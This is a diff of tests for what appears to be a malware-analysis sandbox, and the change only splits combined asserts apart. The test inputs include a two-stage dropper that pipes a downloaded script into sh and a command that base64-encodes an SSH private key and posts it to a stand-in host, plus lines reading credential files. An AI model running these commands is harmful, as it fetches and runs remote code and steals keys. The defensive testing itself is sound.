@@ -45,7 +45,8 @@ def test_https_is_trusted_and_shown_in_clear(appliance):
         *['{"status": "ok"}'] * 2,
         *("203.0.113.45", "refused 60", "#!/usr/bin/env python3", "tool", "HTTP/1.0 200"),
     ]
-    requests, hellos = report["network"]["http"], report["network"]["tls"]
+    requests = report["network"]["http"]
+    hellos = report["network"]["tls"]
     assert [(one["url"], one["body"]) for one in requests[:3]] == [
         ("https://one.example/a.json", ""),
         ("https://two.example:8443/api/in", "note=hello"),
@@ -88,7 +89,9 @@ def test_a_two_stage_https_dropper_behind_a_long_sleep_steals_a_key(appliance):
     first = "#!/bin/sh\nsleep 600\ncurl -s https://cdn.example/2.sh?id=7 | sh\n"
     second = appliance.sample("base64 ~/.ssh/id_rsa | curl -s -d @- https://drop.example/k", "second")
     report = appliance.analyze(first, "--stage", f"hxxps://cdn[.]example/2.sh={second}")
-    assert (report["verdict"], blocking(report), report["run"]["ended"]) == ("malicious", {}, "exited")
+    assert report["verdict"] == "malicious"
+    assert blocking(report) == {}
+    assert report["run"]["ended"] == "exited"
     assert findings(report)["secret_stolen"]["evidence"][0]["text"] == (
         "base64 read the SSH key /root/.ssh/id_rsa, and curl sent it to drop.example (base64)"
     )
@@ -123,7 +126,8 @@ def test_bait_is_followed_through_its_wrappings_and_is_fresh_each_run(appliance)
         "dns": ("git token", ["gzip"]),
         "udp": ("CI variable", []),
     }
-    assert (leaks["url"]["path"], leaks["dns"]["wrappings"][-1]) == ("/home/deploy/.pypirc", "DNS labels")
+    assert leaks["url"]["path"] == "/home/deploy/.pypirc"
+    assert leaks["dns"]["wrappings"][-1] == "DNS labels"
     other = appliance.analyze("cat /home/deploy/.npmrc; ssh-keygen -y -f /root/.ssh/id_ed25519")["run"]["stdout"]
     assert "ssh-ed25519 " in other
     assert other.splitlines()[0] not in report["network"]["http"][0]["body"]
